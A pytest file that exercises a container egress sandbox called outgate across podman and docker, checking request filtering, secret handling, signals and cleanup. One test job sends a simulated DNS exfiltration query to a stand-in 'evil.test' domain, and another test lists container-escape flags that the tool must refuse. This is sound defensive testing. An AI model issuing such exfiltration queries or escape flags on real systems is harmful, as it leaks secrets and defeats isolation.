"""`outgate container`, with the real engines. They need root, if only to become an ordinary user."""

import json
import signal
import subprocess
from pathlib import Path

import pexpect
import pytest

import engines
import servers
from engines import IMAGE
from world.daemon import Daemon
from world.run import eventually

POLICY = "credentials: {api: {hosts: api.test, env: KEY}}\nallow: [api.test/ok]"
SECRET = "made-up-secret-of-the-host"
BOTH = 'curl -s -H "Authorization: Bearer $KEY" https://api.test/ok; curl -s https://api.test/no'


class Engine:
    def __init__(self, world, kind):
        self.world, self.api = world, world.origin("api.test")
        world.env["KEY"] = SECRET
        self.program = engines.start(world, kind)

    def words(self, *words, flags=()):
        start, self.log = self.world.run_words(POLICY, flags)
        start[start.index("run")] = "container"
        return [*map(str, start), self.program, "run", *words]

    def run(self, *words, flags=(), stdin=b""):
        return self.world.execute(self.words(*words, flags=flags), stdin=stdin)

    def call(self, *words):
        return servers.run(self.world, *self.world.launcher, self.program, *words)

    def leftovers(self):
        return self.call("ps", "-aq").split() + list(self.world.tmp.glob("outgate-??????"))


@pytest.fixture(params=[engines.podman, engines.rootless_podman, engines.docker])
def engine(world, request):
    return Engine(world, request.param)


def test_a_container_is_fenced_from_its_first_instruction(world, engine):
    job = """curl -s -H "Authorization: Bearer $KEY" https://api.test/ok; curl -s https://api.test/no
        nslookup -type=txt c2VjcmV0.evil.test; env; cat; exit 7"""
    done = engine.run("--rm", "-i", "--user=1234", "-e", "KEY", IMAGE, "sh", "-c", job, stdin=b"from stdin")
    assert done.status == 7 and done.stdout.startswith("ok") and done.stdout.endswith("from stdin"), done.stderr
    assert engine.log.reasons == ["request_not_allowed", "host_not_allowed"] and SECRET not in done.stdout
    assert [request.header("Authorization") for request in engine.api.requests] == [f"Bearer {SECRET}"]
    assert "evil" not in repr(world.resolver.questions) and engine.leftovers() == []


def test_the_terminal_and_signals_are_as_with_the_engine_alone(world, engine):
    words = engine.words("--rm", "-it", IMAGE, "sh")
    shell = pexpect.spawn(words[0], words[1:], env=world.env, cwd=world.home, dimensions=(31, 97), timeout=60)
    world.at_end(lambda: shell.close(force=True))
    shell.expect("# ")
    shell.sendline("sleep 1; stty size; sleep 60")
    shell.expect("31 97")
    shell.sendintr()
    shell.expect("# ")
    shell.sendline("exit 3")
    shell.expect(pexpect.EOF)
    assert shell.wait() == 3

    # The engine may pass signals on only a moment after the container has started.
    job = "trap 'exit 9' TERM; sleep 2; echo up; sleep 60 & wait"
    process = world.spawn(engine.words(IMAGE, "sh", "-c", job), stdout=subprocess.PIPE)
    assert process.stdout.readline() == b"up\n"
    process.send_signal(signal.SIGTERM)
    assert process.wait(60) == 9 and len(engine.leftovers()) == 1  # It had no `--rm`.


def test_killing_outgate_leaves_no_network_and_then_nothing(world, engine):
    job = "while :; do curl -sm1 https://api.test/ok; sleep 0.05; done"
    process = world.spawn(engine.words("--rm", IMAGE, "sh", "-c", job), stdout=subprocess.DEVNULL)
    eventually(lambda: engine.api.requests, 60)
    process.kill()
    eventually(lambda: engine.leftovers() == [], 60)
    assert len(engine.api.requests) <= len(engine.log.crossings())


def test_another_way_out_is_refused_by_name_and_nothing_is_left(world, engine):
    world.write("secret.env", f"OTHER={SECRET}")
    servers.run(world, "python3", "-c", "import socket; socket.socket(socket.AF_UNIX).bind('engine.sock')")
    for option, cause in [
        ("--network=host", "--network"),
        ("--privileged", "--privileged would"),
        ("--cap-add=net_admin", "--cap-add NET_ADMIN would"),
        ("--pid=host", "--pid would"),
        ("--security-opt=seccomp=unconfined", "--security-opt seccomp would"),
        ("--device-cgroup-rule=b *:* rwm", "device"),
        (
            f"--mount=type=volume,dst=/p,volume-opt=type=none,volume-opt=o=bind,volume-opt=device={world.logs}",
            "`device`",
        ),
        ("--restart=always", "--restart would"),
        ("--detach", "--detach cannot"),
        (f"--volume={world.home}/engine.sock:/s", "is a socket"),
        (f"--mount=type=bind,source={world.logs},target=/logs", "which a sandbox must not reach"),
        ("--env-file=secret.env", "OTHER has a real secret"),
    ]:
        done = engine.run("--label=outgate=mine", option, IMAGE, "echo", "ran")
        assert done.status == 125 and cause in done.stderr and done.stdout == "", (option, done.stderr)
    assert engine.leftovers() == []


def test_the_policy_stays_read_only_in_a_mounted_project_and_a_port_can_be_published(world, engine):
    job = "cd /work; echo wider > policy.yaml; mv team old; echo made > new; exec httpd -f -p 127.0.0.1:80 -h /work"
    flags = ["--publish", "8080:80", "--policy", world.write("team/base.yaml", "allow: []")]
    words = engine.words("--rm", "--cidfile=id", "-v", f"{world.home}:/work", IMAGE, "sh", "-c", job, flags=flags)
    (world.home / "policy.yaml").chmod(0o666)
    process = world.spawn(words)
    eventually(lambda: world.execute(["curl", "-s", "http://127.0.0.1:8080/new"]).stdout == "made\n", 60)
    assert (world.home / "policy.yaml").read_text() == POLICY and (world.home / "team").exists()
    process.kill()
    eventually(lambda: engine.leftovers() == [], 60)


def test_an_engine_that_is_not_running_is_named(world):
    done = world.outgate("container", "--", engines.DOCKER / "bin/docker", "run", IMAGE)
    assert done.status == 125 and "Is the docker daemon running?" in done.stderr


def daemons_session(world):
    """As the manual's example of a daemon makes it. Gives the daemon."""
    daemon = Daemon(world)
    policy, files = world.write("policy.yaml", POLICY), ["--env-file", "env", "--ca-out", "bundle.pem"]
    words = ["session", "create", "job", "--control", daemon.path, "--policy", policy, *files]
    servers.run(world, world.outgate_path, *words)
    return daemon


def test_podman_attaches_to_a_daemon_through_the_hook(world):
    engine, daemon = Engine(world, engines.podman), daemons_session(world)
    hook = json.loads((Path(__file__).parents[2] / "deploy/oci-hook.json").read_text())
    hook["hook"] |= {"path": world.outgate_path, "args": ["outgate", "hook", "--control", str(daemon.path)]}
    folder, bundle = world.write("hooks/outgate.json", json.dumps(hook)).parent, world.home / "bundle.pem"
    words = f"--hooks-dir {folder} run --rm --network none --annotation outgate.session=job --env-file env".split()
    said = engine.call(*words, "-v", f"{bundle}:{bundle}:ro", IMAGE, "sh", "-c", BOTH)
    assert said.startswith("ok") and "request_not_allowed" in said and engine.api.targets == ["/ok"]


def test_a_service_of_compose_has_no_network_until_it_is_attached(world):
    engine, daemon = Engine(world, engines.docker), daemons_session(world)
    job = f"until curl -s outgate.internal >/dev/null; do sleep 0.1; done; {BOTH}".replace("$", "$$")
    bundle = world.home / "bundle.pem"
    service = {"image": IMAGE, "container_name": "job", "network_mode": "none", "env_file": "env"}
    service |= {"volumes": [f"{bundle}:{bundle}:ro"], "command": ["sh", "-c", job]}
    world.write("docker-compose.yml", json.dumps({"services": {"job": service}}))
    servers.run(world, servers.INSTALLED / "bin/docker-compose", "up", "-d")
    daemon.must("POST", "job/attach", {"pid": int(engine.call("inspect", "-f", "{{.State.Pid}}", "job"))})
    engine.call("wait", "job")
    assert "request_not_allowed" in engine.call("logs", "job")
    assert [request.header("Authorization") for request in engine.api.requests] == [f"Bearer {SECRET}"]


@pytest.mark.parametrize("kind", [engines.podman, engines.docker])
def test_what_one_engine_alone_offers_is_refused_too(world, kind):
    engine = Engine(world, kind)
    options = {
        "podman": [[f"-v={world.logs}:/p:O", IMAGE], ["--rootfs", world.root / "image"]],
        "docker": [["--log-driver=syslog", IMAGE], ["--security-opt=systempaths=unconfined", IMAGE]],
    }
    for words in options[engine.program]:
        done = engine.run(*words, "echo", "ran")
        assert done.status == 125 and "leave it out" in done.stderr and done.stdout == "", done.stderr


def kill_during(world, engine, verb, delay, *options):
    """Kills Outgate while the engine is `delay` seconds late with a verb, and waits for the tidying."""
    late = f'[ "$1" != {verb} ] || {{ touch late; sleep {delay}; }}'
    wrapper = world.write(f"slow/{Path(engine.program).name}", f'#!/bin/sh\n{late}\nexec {engine.program} "$@"\n')
    wrapper.chmod(0o755)
    words = [str(wrapper) if word == engine.program else word for word in engine.words(*options, IMAGE, "true")]
    process = world.spawn(words)
    eventually((world.home / "late").exists, 60)
    process.kill()
    eventually(lambda: not list(world.tmp.glob("outgate-??????")), 60)
    eventually(lambda: world.execute(["pgrep", "-f", f"^/bin/sh {wrapper}"]).status == 1, 60)


@pytest.mark.parametrize("verb, delay", [("create", 2), ("create", 100), ("start", 2)])
def test_nothing_is_left_if_outgate_is_killed_while_the_engine_is_slow(world, engine, verb, delay):
    kill_during(world, engine, verb, delay, "--rm")
    assert engine.leftovers() == []


def test_a_container_that_is_kept_has_no_process_if_outgate_is_killed_before_its_start(world):
    engine = Engine(world, engines.podman)
    kill_during(world, engine, "start", 30)
    assert engine.call("inspect", "-f", "{{.State.Pid}}", *engine.leftovers()).split() == ["0"]
